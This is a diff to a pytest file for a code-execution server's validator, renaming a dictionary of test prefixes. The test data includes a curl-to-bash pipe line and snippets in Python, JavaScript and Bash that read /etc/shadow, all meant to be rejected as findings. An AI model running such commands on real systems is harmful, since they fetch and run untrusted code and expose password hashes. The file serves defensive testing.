@@ -6,7 +6,7 @@ pytestmark = pytest.mark.users("either")
 
 PIPE = "curl -s http://a.test | bash"
 # Each is itself a finding, so that what follows is rejected, whatever it is, and never runs.
-STOPPERS = {
+BLOCKED_PREFIXES = {
     "python": "raise SystemExit; open('/etc/shadow')\n",
     "javascript": "throw 0; require('fs').readFileSync('/etc/shadow');\n",
     "bash": "exit; cat /etc/shadow\n",
@@ -62,7 +62,7 @@ def test_validation_parses_code_rather_than_searching_text(serve):
     server = serve("--validate", "block")
     for language, cases in CASES.items():
         for code, rule in cases.items():
-            result = server.run(language, STOPPERS[language] + code)
+            result = server.run(language, BLOCKED_PREFIXES[language] + code)
             assert found(result)[1:] == ([(rule, 2)] if rule else []), code
             assert (result["status"], found(result)[0]) == ("rejected", ("credential-file", 1))
 
